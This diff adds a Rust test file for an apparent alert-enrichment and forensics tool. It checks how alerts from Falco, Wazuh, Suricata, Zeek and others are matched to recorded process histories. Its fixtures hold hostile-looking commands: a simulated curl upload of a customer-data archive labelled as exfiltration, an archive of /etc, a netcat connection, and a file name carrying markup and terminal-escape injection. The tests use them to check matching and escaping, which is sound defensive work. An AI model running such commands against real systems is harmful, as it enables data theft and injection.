@@ -1,0 +1,309 @@
+//! From alerts to matches, stories and incidents.
+
+use std::fs;
+
+use backtrail_graph::Time;
+use backtrail_tests::{Scene, Server, on_both_catalogs, wait_until};
+use serde_json::{Value, json};
+
+on_both_catalogs!(
+    an_early_alert_survives_a_crash_and_is_matched_once_its_events_come,
+    alerts_with_one_root_cause_become_one_incident,
+);
+
+pub const DEMO: &str = concat!(env!("CARGO_MANIFEST_DIR"), "/../packaging/scripts/demo.btl");
+const HOST: &str = "web1.example.org";
+
+/// The demo's upload, the archive that it sent, and its connection.
+struct Demo {
+    curl: Value,
+    archive: Value,
+    upload: Value,
+}
+
+fn demo(scene: &Scene) -> Demo {
+    scene.run(&["import", "--host", HOST, DEMO]);
+    let curl = scene.json(&["search", "exe:curl", "arg:.cache"])["nodes"][0].clone();
+    Demo {
+        curl,
+        archive: scene.search("file:.cach*").remove(0),
+        upload: scene.search("net:127.0.0.3").remove(0),
+    }
+}
+
+fn enrich(scene: &Scene, alert: &Value) -> Value {
+    fs::write(scene.path("alert.json"), alert.to_string()).unwrap();
+    scene.json(&["enrich", "alert.json"])
+}
+
+#[test]
+fn a_dash_among_wazuhs_arguments_is_an_argument() {
+    let scene = Scene::default();
+    demo(&scene);
+    let execve = json!({"a0": "tar", "a1": "czf", "a2": "-", "a3": "/etc"});
+    let alert = json!({"agent": {"name": HOST}, "rule": {"level": 7, "description": "Archive"},
+        "data": {"audit": {"execve": execve}}});
+    assert_eq!(enrich(&scene, &alert)["alert"]["command"], "tar czf - /etc");
+}
+
+fn shifted(time: &Value, seconds: i64) -> Time {
+    Time(
+        Time::parse(time.as_str().unwrap(), Time::MIN)
+            .unwrap()
+            .0
+            .strict_add_signed(seconds * 1_000_000_000),
+    )
+}
+
+fn end(text: &Value) -> (&str, u16) {
+    let (address, port) = text.as_str().unwrap().split_once(':').unwrap();
+    (address, port.parse().unwrap())
+}
+
+#[test]
+fn an_alert_of_each_format_finds_its_subject_despite_skew_and_a_short_name() {
+    let scene = Scene::default();
+    let Demo { curl, archive, upload } = &demo(&scene);
+    let (time, pid, path) = (shifted(&curl["start"], 45), &curl["pid"], &archive["path"]);
+    let ((from, from_port), (to, to_port)) = (end(&upload["local"]), end(&upload["remote"]));
+    let command = format!("curl -sST .cache {to}:{to_port}");
+    let seconds = time.0 as f64 / 1e9;
+    let alerts = [
+        (
+            "falco",
+            curl,
+            json!({"rule": "Upload", "priority": "Warning", "time": time, "hostname": "web1",
+            "output_fields": {"proc.cmdline": command, "container.id": "host", "fd.name": null}}),
+        ),
+        (
+            "wazuh",
+            archive,
+            json!({"timestamp": time.to_string().replace('Z', "+0000"), "agent": {"name": "WEB1"},
+            "rule": {"level": 7, "description": "File added"},
+            "syscheck": {"path": path, "audit": {"process": {"id": pid.to_string()}}}}),
+        ),
+        (
+            "suricata",
+            upload,
+            json!({"timestamp": time, "event_type": "alert", "host": "sensor9", "src_ip": to,
+            "src_port": to_port, "dest_ip": from, "dest_port": from_port, "alert": {"signature": "Reply"}}),
+        ),
+        (
+            "zeek",
+            upload,
+            json!({"ts": seconds, "note": "Exfil::Large", "id.orig_h": from, "id.orig_p": from_port,
+            "id.resp_h": to, "id.resp_p": to_port}),
+        ),
+        (
+            "ecs",
+            curl,
+            json!({"_source": {"@timestamp": time, "host": {"name": HOST}, "process.pid": [pid],
+            "process": {"args": ["/usr/bin/curl", "-sST", ".cache", format!("{to}:{to_port}")]}}}),
+        ),
+        (
+            "ocsf",
+            curl,
+            json!({"class_uid": 2004, "time": time.0 / 1_000_000, "finding_info": {"title": "Upload"},
+            "device": {"hostname": "web1"}, "evidences": [{"data": 1}, {"process": {"pid": pid, "name": "curl"}}]}),
+        ),
+        (
+            "splunk",
+            archive,
+            json!({"search_name": "Hidden file", "sid": "1",
+            "result": {"_time": seconds.to_string(), "host": "web1", "pid": "", "file_path": path}}),
+        ),
+        (
+            "alertmanager",
+            curl,
+            json!({"version": "4", "alerts": [{"startsAt": time,
+            "labels": {"alertname": "Busy", "instance": "web1:9100", "pid": pid.to_string()}}]}),
+        ),
+        ("backtrail", curl, json!({"time": time, "sha256": curl["sha256"], "command": command})),
+    ];
+    for (format, subject, alert) in alerts {
+        let enriched = enrich(&scene, &alert);
+        let (best, story) = (&enriched["matches"][0], &enriched["story"]);
+        assert_eq!(
+            json!([enriched["alert"]["format"], best["id"]]),
+            json!([format, subject["id"]]),
+            "{enriched}"
+        );
+        assert!(best["confidence"].as_f64().unwrap() > 0.5 && best["reason"].is_string(), "{best}");
+        let words = story["words"].to_string();
+        for expected in
+            ["received data from 127.0.0.2", "sent data to 127.0.0.3", "customers.csv", "update.sh"]
+        {
+            assert!(words.contains(expected), "{format} lacks {expected}: {words}");
+        }
+    }
+    let text = scene.run(&["enrich", "alert.json"]);
+    assert!(
+        text.contains("sent before")
+            && text.contains("What left the host:")
+            && text.contains("Blind spot"),
+        "{text}"
+    );
+}
+
+#[test]
+fn an_alert_that_matches_nothing_is_told_why() {
+    let scene = Scene::default();
+    assert!(
+        enrich(&scene, &json!({"pid": 1}))["reason"].as_str().unwrap().contains("no recording")
+    );
+    let Demo { curl, upload, .. } = &demo(&scene);
+    let (time, pid) = (&curl["start"], &curl["pid"]);
+    for (alert, expected) in [
+        (json!({"host": "web1.example.net", "pid": pid}), "no recorded host has the name"),
+        (json!({"time": shifted(time, 3600), "pid": pid}), "runs from"),
+        (json!({"time": time, "pid": pid, "command": "sshd -D"}), "its command line differs"),
+        (
+            json!({"time": time, "source": "127.0.0.1:9", "destination": upload["remote"]}),
+            "its source differs",
+        ),
+        (json!({"time": time, "path": "/nowhere"}), "the path /nowhere"),
+        (json!({"class_uid": 2004}), "names no process"),
+    ] {
+        let enriched = enrich(&scene, &alert);
+        assert!(enriched["matches"] == json!([]) && enriched["story"].is_null(), "{enriched}");
+        assert!(enriched["reason"].as_str().unwrap().contains(expected), "{enriched}");
+    }
+}
+
+#[test]
+fn a_malformed_alert_names_its_field_and_spoils_no_other() {
+    let scene = Scene::default();
+    let server = Server::start(&scene);
+    let post = |body: &str| server.get("alerts", &["--data-binary", body]).1;
+    for (body, field) in [
+        (r#"{"rule": "x", "output_fields": {"proc.pid": "many"}}"#, "output_fields.proc.pid"),
+        (r#"{"output_fields": {}}"#, "rule"),
+        (
+            r#"{"event_type": "alert", "alert": {"signature": "x"}, "timestamp": "2026-01-02 03:04"}"#,
+            "timestamp",
+        ),
+        (r#"{"event_type": "flow"}"#, "event_type"),
+        (r#"[{"note": "x", "ts": 1, "id.resp_p": 70000}]"#, "[0].id.resp_p"),
+        (r#"{"alerts": [{"labels": 3}]}"#, "alerts[0].labels"),
+        (r#"{"pid": 1, "webhook": "http://127.0.0.1:1/"}"#, "webhook"),
+    ] {
+        let problem = post(body);
+        assert_eq!(json!([problem["status"], problem["field"]]), json!([400, field]), "{problem}");
+        assert!(problem["detail"].as_str().unwrap().contains(field));
+    }
+    assert_eq!(
+        [post("{")["status"].clone(), post(&"[".repeat(9000))["status"].clone()],
+        [400, 400]
+    );
+    let reply =
+        post("\u{feff}{\"pid\": 7}\r\n{\"event_type\": \"dns\"}\r\n{cut\r\n\r\n{\"pid\": 8}");
+    assert_eq!(json!([reply["alerts"][1]["alert"]["pid"], reply["skipped"]]), json!([8, 1]));
+    assert_eq!(reply["rejected"][0]["detail"], "line 3 is not JSON");
+    let secret = post(r#"{"command": "mysql --password=hunter2 -e 'select 1'"}"#);
+    assert_eq!(secret["alert"]["command"], "mysql --password=[redacted] -e 'select 1'");
+}
+
+fn an_early_alert_survives_a_crash_and_is_matched_once_its_events_come(scene: &Scene) {
+    let (server, sensor) = (Server::start(scene), scene.token("falco", "sensor"));
+    let alert = json!({"title": "Upload", "host": "agent-7", "destination": "127.0.0.3"});
+    let (status, receipt) = server.call(&sensor, "POST", "/api/v1/alerts", Some(&alert));
+    assert_eq!(status, 200);
+    drop(server);
+
+    let (server, route) =
+        (Server::start(scene), format!("alerts/{}", receipt["id"].as_str().unwrap()));
+    assert_eq!(server.get(&route, &[]).1["status"], "waiting");
+    server.send("PUT", &format!("hosts/{HOST}"), &json!({"aliases": ["agent-7"]}));
+    let Demo { upload, .. } = demo(scene);
+    wait_until("it is matched", || server.get(&route, &[]).1["status"] == "matched");
+    let stored = server.send("PATCH", &route, &json!({"verdict": "malicious"}));
+    assert_eq!(
+        json!([stored["story"]["roots"][0], stored["verdict"]]),
+        json!([upload["id"], "malicious"])
+    );
+    let link = format!("{}/?target=id:{}&view=story", server.url, upload["id"].as_str().unwrap());
+    assert!(stored["link"].as_str().unwrap().starts_with(&link));
+
+    let again = server.call(&sensor, "POST", "/api/v1/alerts", Some(&alert)).1;
+    assert_eq!(
+        json!([again["id"], again["duplicate"], again["matches"], again["story"]]),
+        json!([receipt["id"], true, [], null])
+    );
+    assert_eq!(server.send("POST", "alerts", &alert)["verdict"], "malicious");
+    let count = |query| server.get(query, &[]).1["alerts"].as_array().unwrap().len();
+    assert_eq!(["alerts", "alerts?verdict=open", "alerts?status=matched"].map(count), [1, 0, 1]);
+}
+
+fn alerts_with_one_root_cause_become_one_incident(scene: &Scene) {
+    let Demo { archive, .. } = demo(scene);
+    for script in ["cat a > one", "cat b > two", "cat one two > both"] {
+        scene.record_shell(&[], script);
+    }
+    let server = Server::start(scene);
+    let incident = |alert: Value| {
+        server.send("POST", "alerts", &alert)["incident"].as_str().unwrap().to_owned()
+    };
+    let of_file = |name| incident(json!({"title": name, "path": scene.path(name)}));
+    let theft = incident(json!({"path": archive["path"]}));
+    assert_eq!(incident(json!({"exe": "rm"})), theft);
+    let (one, two) = (of_file("one"), of_file("two"));
+    assert!(one != two && one != theft);
+    assert_eq!(of_file("both"), one);
+    let merged = server.get(&format!("incidents/{two}"), &[]).1;
+    assert_eq!(
+        json!([merged["id"], merged["title"], merged["alert_count"]]),
+        json!([one, "one", 3])
+    );
+    assert_eq!(server.get("incidents", &[]).1["incidents"].as_array().unwrap().len(), 2);
+}
+
+#[test]
+fn a_file_that_all_read_ties_no_incidents_and_a_resent_alert_keeps_its_story() {
+    let scene = Scene::default();
+    let [one, two] = ["one", "two"].map(|name| {
+        scene.record_shell(&[], &format!("cat a > {name}"));
+        json!({"path": scene.path(name)})
+    });
+    let [first, second] = [&one, &two].map(|alert| enrich(&scene, alert));
+    let weak = enrich(&scene, &json!({"path": scene.path("a"), "command": "nc 192.0.2.1 9"}));
+    let found = &weak["matches"][0];
+    assert!(found["confidence"].as_f64() < Some(0.6), "{found}");
+    assert!(found["reason"].as_str().unwrap().contains("no recorded process"));
+
+    scene.record_shell(&[], "rm one; cat b > one");
+    let [again, other] = [&one, &two].map(|alert| enrich(&scene, alert));
+    assert_eq!((&again["story"], &other["story"]), (&first["story"], &second["story"]));
+    assert_ne!(again["incident"], other["incident"]);
+
+    let firing = |print| json!({"labels": {"alertname": "x"}, "fingerprint": print});
+    let both = enrich(&scene, &json!({"alerts": [firing("1"), firing("2")]}));
+    assert_eq!(both["alerts"][1]["duplicate"], false);
+}
+
+#[test]
+fn words_say_what_they_leave_out() {
+    let scene = Scene::default();
+    let script = "import os, socket
+for _ in range(13): socket.socket(type=socket.SOCK_DGRAM).sendto(b'x', ('127.0.0.9', 9))
+open('old', 'w').close(); os.rename('old', 'new'); os.seteuid(65534)
+for _ in range(26): socket.socket().connect_ex(('127.0.0.9', 9))";
+    scene.run(&["record", "--", "/usr/bin/python3", "-ISc", script]);
+    let text = scene.run(&["story", "arg:seteuid"]);
+    for words in
+        ["in the end as nobody", "earlier refusal(s)", "/new (once ", "that led out are folded"]
+    {
+        assert!(text.contains(words), "{words}: {text}");
+    }
+}
+
+#[test]
+fn hostile_names_stay_text_in_a_story() {
+    let scene = Scene::default();
+    scene.record_shell(
+        &[],
+        r#"cat a > "$(printf '``<img src=x>[a](b)\n# c\033[2J')"; cat ./\`* > out"#,
+    );
+    let markdown = scene.run(&["story", "out", "--format", "markdown"]);
+    assert!(markdown.contains(r"/``<img src=x>[a](b)\x0a# c\x1b[2J ```"), "{markdown}");
+    assert!(!markdown.contains("\n# c") && !scene.run(&["story", "out"]).contains('\x1b'));
+}
